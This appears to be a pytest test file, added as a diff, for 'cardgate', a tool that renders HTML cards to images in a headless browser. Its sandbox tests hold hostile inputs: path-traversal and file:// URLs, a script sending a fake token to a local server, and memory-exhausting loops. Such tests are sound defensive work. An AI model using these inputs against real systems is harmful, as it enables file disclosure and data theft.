@@ -1,0 +1,278 @@
+"""The capture is true, private to its card, and survives the browser's faults."""
+
+import http.server
+import os
+import shutil
+import signal
+import subprocess
+import sys
+import threading
+import time
+from pathlib import Path
+
+import pytest
+from PIL import Image
+from sample_cards import TITLE, page, picture
+
+from cardgate.capture.machine import find_browser
+
+
+def numbered(html, number):
+    """Pages that are the same would share one capture."""
+    return f"{html}<!-- {number} -->"
+
+
+def verdicts(run):
+    return {card["post"]: card["verdict"] for card in run.report["cards"]}
+
+
+@pytest.mark.parametrize("scale", [1, 2, 3])
+def test_a_card_is_exactly_its_size_and_has_its_last_row(cardgate, write, tmp_path, scale):
+    last_row = "<div class=a style='left:0;top:1349px;width:1400px;height:300px;background:#f00'></div>"
+    write("cards/a.html", page(TITLE + last_row, size=f"1080x1350@{scale}x"))
+    card = cardgate("render", "--format", "json").report["cards"][0]
+    image = Image.open(tmp_path / "out" / card["image"])
+    assert (card["verdict"], image.size) == ("pass", (1080 * scale, 1350 * scale))
+    assert [image.getpixel((9, y * scale)) for y in (1348, 1349)] == [(255, 255, 255), (255, 0, 0)]
+
+
+def test_each_match_of_the_selector_is_a_slide(cardgate, write, tmp_path):
+    slides = "".join(f"<section style='background:{color}'>{TITLE}</section>" for color in ("#fee", "#efe", "#eef"))
+    style = "body{width:auto;height:auto;display:grid;gap:30px;justify-content:center}section{width:540px;height:540px;padding:40px}"
+    write("cards/a.html", page(slides, style, size=""))
+    for size, viewport, side in (((), "540x540", 540), (("--size", "1080x1080"), "540x540@2x", 1080)):
+        run = cardgate("render", "--selector", "section", *size, "--format", "json")
+        assert (run.code, list(run.cards)) == (0, [f"a/{number}@{viewport}" for number in (1, 2, 3)])
+        last = Image.open(tmp_path / "out" / run.report["cards"][2]["image"])
+        assert (last.size, last.getpixel((0, 0)), last.getpixel((side - 1, side - 1))) == (
+            (side, side),
+            *[(238, 238, 255)] * 2,
+        )
+    assert "is not a CSS selector" in cardgate("render", "--selector", "..typo").stdout
+    assert "matches nothing" in cardgate("render", "--selector", ".typo").stdout
+
+
+def test_nothing_leaks_from_one_card_into_the_next(cardgate, write):
+    script = """<h1 id=t></h1><script>const mine = 1;
+      const seen = window.left || localStorage.left || sessionStorage.left || window.name || document.cookie;
+      t.textContent = seen ? "undefined" : "Clean slate";
+      window.left = localStorage.left = sessionStorage.left = window.name = document.cookie = "x=1";
+      setTimeout(() => (document.body.innerHTML = ""), 2600)</script>"""
+    for number in range(8):
+        write(f"cards/{number}.html", numbered(page(script if number % 4 else TITLE), number))
+    assert cardgate("render", "--jobs", "1").code == 0
+
+
+def test_the_same_missing_file_fails_every_card_that_uses_it(cardgate, write):
+    for number in range(8):
+        write(
+            f"cards/{number}.html",
+            numbered(page(TITLE, "body{background:url(gone.png)}" if number % 3 else ""), number),
+        )
+    assert list(verdicts(cardgate("render", "--jobs", "1", "--format", "json")).values()) == [
+        "pass",
+        "fail",
+        "fail",
+    ] * 2 + ["pass", "fail"]
+
+
+@pytest.mark.parametrize(
+    "url", [".secret/a.jpg", "../outside.jpg", "..%2f..%2foutside.jpg", "link.jpg", "file://{}/outside.jpg"]
+)
+def test_a_card_cannot_load_dotfiles_or_files_outside_its_folder(cardgate, write, tmp_path, url):
+    write("site/.secret/a.jpg", picture())
+    (tmp_path / "site/link.jpg").symlink_to(write("outside.jpg", picture()))
+    write("site/a.html", page(f"{TITLE}<img src='{url.format(tmp_path)}'>"))
+    card = cardgate("render", "site", "--format", "json").report["cards"][0]
+    assert [each["check"] for each in card["findings"]] == ["assets"]
+
+
+@pytest.fixture
+def server():
+    asked = []
+
+    class Handler(http.server.BaseHTTPRequestHandler):
+        def do_GET(self):
+            asked.append(self.path)
+            kind, body = {
+                "/v2/a.css": ("text/css", b"body{background:url(b.jpg)}h1{color:#fff}"),
+                "/v2/b.jpg": ("image/jpeg", picture()),
+            }.get(self.path, ("", b""))
+            self.send_response(200 if body else 302)
+            self.send_header(*(("Content-Type", kind) if body else ("Location", "/v2/a.css")))
+            self.end_headers()
+            self.wfile.write(body)
+
+        def log_message(self, *_):
+            pass
+
+    with http.server.ThreadingHTTPServer(("127.0.0.1", 0), Handler) as httpd:
+        threading.Thread(target=httpd.serve_forever, daemon=True).start()
+        yield f"127.0.0.1:{httpd.server_port}", asked
+        httpd.shutdown()
+
+
+def test_a_card_cannot_reach_a_host_that_is_not_allowed(cardgate, write, tmp_path, server):
+    host, asked = server
+    script = f"<script>new WebSocket('ws://{host}/'); fetch('http://{host}/?token=hunter2').catch(() => 0)</script>"
+    write("cards/a.html", page(TITLE + script))
+    write("cards/b.html", page(TITLE + f"<script>location = 'http://{host}/'</script>"))
+    assert verdicts(cardgate("render", "--format", "json")) == {"a": "fail", "b": "fail"}
+    assert asked == []
+    assert not [path for path in (tmp_path / "out").rglob("*.*") if path.is_file() and b"hunter2" in path.read_bytes()]
+
+
+def test_allowed_remote_assets_are_fetched_once_and_then_work_offline(cardgate, write, tmp_path, server):
+    host, asked = server
+    write("cardgate.toml", f'[assets]\nhosts = ["{host}"]')
+    write("cards/a.html", page(TITLE + f"<link rel=stylesheet href='http://{host}/latest'>"))
+    assert cardgate("render").code == 0
+    assert "/v2/b.jpg" in asked
+    asked.clear()
+    shutil.rmtree(tmp_path / ".cardgate/cache")
+    assert (cardgate("render", "--out", "again").code, asked) == (0, [])
+
+
+@pytest.mark.parametrize(
+    "script",
+    [
+        "for (;;);",
+        "cardReady = false",
+        "const all = []; for (;;) all.push(Array(1e6).fill(0.5))",
+        "const all = []; for (;;) all.push(new Uint8Array(5e7).fill(1))",
+    ],
+)
+def test_a_runaway_script_costs_only_its_own_card(cardgate, write, script):
+    write("cardgate.toml", "deadline = 4")
+    for name in "abc":
+        write(f"cards/{name}.html", page(TITLE + f"<script>{script}</script>" * (name == "a")))
+    run = cardgate("render", "--format", "json")
+    assert verdicts(run)["a"] != "pass"
+    assert (verdicts(run)["b"], verdicts(run)["c"]) == ("pass", "pass")
+
+
+def descendants(pid):
+    children = [
+        int(child) for task in Path(f"/proc/{pid}/task").glob("*/children") for child in task.read_text().split()
+    ]
+    return [each for child in children for each in (child, *descendants(child))]
+
+
+def running(pid):
+    try:
+        return "State:\tZ" not in Path(f"/proc/{pid}/status").read_text()
+    except OSError:
+        return False
+
+
+def wait_for(condition):
+    deadline = time.monotonic() + 60
+    while not condition():
+        assert time.monotonic() < deadline
+        time.sleep(0.02)
+
+
+@pytest.fixture
+def under_way(write, tmp_path):
+    """A render that has captured its first card, and its browser's processes."""
+    if sys.platform != "linux":
+        pytest.skip("reads /proc")
+    for number in range(40):
+        write(f"cards/{number}.html", numbered(page(TITLE), number))
+    (tmp_path / "tmp").mkdir()
+    env = {**os.environ, "TMPDIR": str(tmp_path / "tmp")}
+    command = [sys.executable, "-m", "cardgate", "render", "--jobs", "1"]
+    with subprocess.Popen(
+        command, cwd=tmp_path, env=env, stdout=subprocess.PIPE, stderr=subprocess.STDOUT, text=True
+    ) as run:
+        wait_for(lambda: any((tmp_path / "out").glob("images/*/*.png")))
+        yield run, descendants(run.pid), env
+        run.kill()
+
+
+@pytest.mark.parametrize("victim", [b"--type=renderer", b"--remote-debugging-pipe"])
+def test_a_killed_renderer_or_browser_is_replaced(under_way, victim):
+    run, processes, _ = under_way
+    victims = [pid for pid in processes if victim in Path(f"/proc/{pid}/cmdline").read_bytes()]
+    assert victims
+    for pid in victims:
+        os.kill(pid, signal.SIGKILL)
+    assert "40 passed" in run.communicate(timeout=120)[0]
+
+
+@pytest.mark.parametrize("number", [signal.SIGTERM, signal.SIGKILL])
+def test_a_killed_run_leaves_no_process_or_profile_to_pile_up(under_way, cardgate, tmp_path, number):
+    run, processes, env = under_way
+    run.send_signal(number)
+    assert "Traceback" not in run.communicate(timeout=60)[0]
+    wait_for(lambda: not any(map(running, processes)))
+    assert cardgate("check").code == 3
+    assert cardgate("render", "cards/0.html", env=env).code == 0
+    assert list((tmp_path / "tmp").iterdir()) == []
+
+
+def test_a_browser_that_exits_at_launch_says_why(cardgate, write):
+    write("cards/a.html", page(TITLE))
+    write("cardgate.toml", 'browser = "./broken"')
+    write("broken", "#!/bin/sh\necho 'libnss3.so is missing' >&2\nexit 127").chmod(0o755)
+    run = cardgate("render")
+    assert (run.code, "libnss3.so is missing" in run.stdout) == (3, True)
+
+
+def test_no_browser_is_exit_3_with_the_install_command(cardgate, write):
+    write("cards/a.html", page(TITLE))
+    run = cardgate("render", env={**os.environ, "CARDGATE_BROWSER": "/nowhere/chromium"})
+    assert (run.code, " install " in run.stdout) == (3, True)
+
+
+def test_the_browser_is_found_without_a_path(monkeypatch, tmp_path):
+    monkeypatch.setenv("PATH", "")
+    assert find_browser("", tmp_path).is_file()
+
+
+@pytest.mark.parametrize(
+    "style",
+    [
+        "section:not(.active){display:none}",
+        "section{position:absolute;opacity:0}section.active{opacity:1}",
+        "main{display:flex;width:600px;overflow:hidden}section{flex:none}",
+        "main{transform:scale(.4)}",
+    ],
+)
+def test_every_slide_of_a_web_carousel_is_captured_without_the_pages_buttons(cardgate, write, tmp_path, style):
+    slides = "".join(
+        f"<section class='{name}' style='background:{color}'>{TITLE}</section>"
+        for name, color in (("active", "#fee"), ("", "#eef"))
+    )
+    button = "<button style='position:fixed;inset:0;background:#000'>Download</button>"
+    write(
+        "cards/a.html", page(f"<main>{slides}</main>{button}", "section{width:600px;height:400px;padding:40px}" + style)
+    )
+    run = cardgate("render", "--selector", "section", "--format", "json")
+    corners = [Image.open(tmp_path / "out" / card["image"]).getpixel((590, 390)) for card in run.report["cards"]]
+    assert (run.code, corners) == (0, [(255, 238, 238), (238, 238, 255)])
+
+
+@pytest.mark.parametrize(
+    "html",
+    [
+        page(TITLE + "<p class=a style='top:200px;opacity:0;transition:opacity .3s'>A tooltip</p>"),
+        page(TITLE + "<img src=assets/a.gif>"),
+        page(
+            TITLE,
+            "@font-face{font-family:Own;src:url(assets/a.ttf);font-display:optional}h1{font-family:Own,monospace}",
+        ),
+    ],
+    ids=["transition", "gif", "optional-font"],
+)
+def test_identical_cards_give_identical_images(cardgate, write, tmp_path, html):
+    write(
+        "cards/assets/a.ttf",
+        Path(subprocess.check_output(["fc-match", "-f", "%{file}", "DejaVu Serif"], text=True)).read_bytes(),
+    )
+    first, *rest = (Image.new("RGB", (50, 50), (level, 0, 0)) for level in range(0, 250, 10))
+    first.save(tmp_path / "cards/assets/a.gif", save_all=True, append_images=rest, duration=20, loop=0)
+    for number in range(12):
+        write(f"cards/{number}.html", numbered(html, number))
+    run = cardgate("render", "--jobs", "1", "--format", "json")
+    assert (run.code, len({card["sha256"] for card in run.report["cards"]})) == (0, 1)
